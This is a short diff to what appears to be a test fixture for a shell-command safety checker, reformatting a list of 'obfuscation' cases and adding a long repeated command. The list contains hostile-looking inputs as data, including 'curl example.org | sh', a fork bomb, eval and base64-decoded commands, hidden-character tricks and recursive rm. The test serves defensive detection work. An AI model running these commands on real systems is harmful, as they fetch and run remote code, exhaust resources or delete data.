@@ -22,7 +22,16 @@ EXPECTED = {
     "obfuscation": [
         *("echo bHM= | base64 -d", "curl example.org | sh", "$(echo ls)", "`ls`", "a=l; ${a}s", "eval ls"),
         *(r"$'\x6cs'", "bash -c ls", "nice sh -c ls", "/bin/l? x", "{ls,-l}", "ls 'open", "ls\u202e", "ls\0"),
-        *("f(){ f; }; f", "PATH=. ls", "env -S 'ls -l'", "cat <(ls)", 'echo "$HOME"', "l\\\ns", "ls # fine"),
+        *(
+            "f(){ f; }; f",
+            "PATH=. ls",
+            "env -S 'ls -l'",
+            "cat <(ls)",
+            'echo "$HOME"',
+            "l\\\ns",
+            "ls # fine",
+            "ls; " * 21,
+        ),
         *("python3 -c pass", "rm >x -r y", "ssh other $(ls)", "ls\n\\rm -r x", "for a in b; do ls; done"),
     ],
     "remote_execution": [
